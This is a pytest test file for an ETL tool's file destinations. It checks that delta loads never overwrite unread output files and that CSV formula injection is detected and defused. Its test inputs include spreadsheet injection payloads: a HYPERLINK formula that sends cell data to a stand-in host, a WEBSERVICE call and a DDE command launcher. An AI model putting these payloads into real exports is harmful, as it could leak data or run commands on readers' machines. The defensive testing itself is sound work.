"""No file that nobody has read is replaced, and none passes a formula on unasked."""

import pyarrow as pa
import pytest

from etlcore.definitions.flow import Flow
from etlcore.destinations.files.formulas_in_csv import report_formulas
from etlcore.destinations.files.spreadsheets import defused
from etlcore.messages import MessageLog
from tests.destinations.flows import flow
from tests.support.orders import csv, errors

FIRST, SECOND = csv((1, 10, "1.00")), csv((2, 10, "2.00"))
LINK = '=HYPERLINK("https://example.com/?"&A1)'


def first_delta(live):
    content = flow({"path": "out.csv"}, load={"mode": "delta"})
    content["sources"]["order_file"]["path"] = "in-*.csv"
    live.write("in-1.csv", FIRST)
    live.apply(content)
    live.run("load_orders")


def test_a_delta_is_red_while_its_last_file_is_there_and_offers_a_path_with_the_request(live):
    first_delta(live)
    empty = live.run("load_orders")
    assert "Put {request} in the destination" in errors(empty)[0]
    assert (live.folder / "out.csv").read_text() == FIRST
    live.write("in-2.csv", SECOND)
    refused = live.run("load_orders")["request"]
    again = live.result("remedy", refused, 1)
    assert again["light"] == "green", again["first_error"]
    assert [(live.folder / name).read_text() for name in ("out.csv", f"out-{refused}.csv")] == [FIRST, SECOND]


def test_a_delta_goes_on_once_its_file_is_fetched_or_has_no_records(live):
    first_delta(live)
    (live.folder / "out.csv").unlink()
    assert live.run("load_orders")["light"] == "green"
    live.write("in-2.csv", SECOND)
    assert live.run("load_orders")["light"] == "green"
    assert (live.folder / "out.csv").read_text() == SECOND


def test_neither_a_repost_nor_another_load_replaces_an_unread_file(live):
    content = flow({"path": "out.csv"}, load={"mode": "delta", "on_error": "continue"})
    content["loads"]["everything"] = {"transformation": "to_orders"}
    live.write("orders.csv", csv((1, 10, "1.00"), (2, 10, "bad")))
    live.apply(content)
    live.run("load_orders")
    for request in (live.result("repost", "load_orders"), live.run("everything", SECOND)):
        assert "still holds the records of request" in errors(request)[-1]
    assert (live.folder / "out.csv").read_text() == FIRST


def with_notes(**settings):
    fields = {"note": "text", "amount": "dec(15,2)"}
    content = flow({"path": "out.csv", "fields": fields} | settings)
    content["sources"]["order_file"]["fields"] = fields
    content["transformations"]["to_orders"]["rules"] = {name: name for name in fields}
    return content


@pytest.mark.parametrize(
    ("remedy", "written"), [(1, "\ufeffnote,amount\n'=A1,-1.00\n"), (2, "note,amount\n=A1,-1.00\n")]
)
def test_a_formula_holds_the_request_until_a_remedy_says_who_reads_the_file(live, remedy, written):
    live.apply(with_notes())
    held = live.run("load_orders", "note,amount\n=A1,-1\n")
    assert held["state"] == "held"
    assert 'note is "=A1"' in live.ok("show", held["request"])
    assert not (live.folder / "out.csv").exists()
    assert live.result("remedy", held["request"], remedy)["light"] == "green"
    assert (live.folder / "out.csv").read_text() == written
    assert live.run("load_orders", "note,amount\n=B2,-2\n")["light"] == "green"
    assert f"for_spreadsheets: {str(remedy == 1).lower()}" in live.ok("export")


def is_held(text, path="out.csv"):
    plan = Flow.model_validate(
        {"destinations": {"out": {"type": "file", "path": path, "fields": {"a": "text"}}}}
    )
    report_formulas(
        plan.destinations["out"], plan.structure("out"), pa.table({"a": [text]}), log := MessageLog()
    )
    return log.has("W")


@pytest.mark.parametrize(
    "text",
    [
        *(LINK, "=1+1", "=A1", "\t=A1", "=\nA1", "+1+1", "@SUM(A1:A9)", "+ SUM (A1)", "-1+WEBSERVICE(A1)"),
        *("-2+3+cmd|' /C calc'!A0", "+'[book.xlsx]Sheet'!A1", "+=A1"),
    ],
)
def test_what_a_spreadsheet_would_run_is_held_and_can_be_guarded(text):
    assert is_held(text)
    assert not is_held(text, "out.xlsx")
    assert defused(pa.table({"a": [text]}))["a"].to_pylist() == [f"'{text}"]


@pytest.mark.parametrize(
    "text",
    [
        *(
            "",
            "-",
            "--",
            "=",
            "====",
            "-12.50",
            "-1.234,50 EUR",
            "-5%",
            "+1",
            "-1.5E+10",
            "+02:00",
            "-3 to -1",
        ),
        *(
            "+49 (30) 1234-5",
            "- see above (urgent)",
            "- don't pay!",
            "@anna",
            "a@example.com",
            "a=SUM(1)",
            "-n/a-",
        ),
    ],
)
def test_ordinary_text_with_a_sign_is_not_held(text):
    assert not is_held(text)
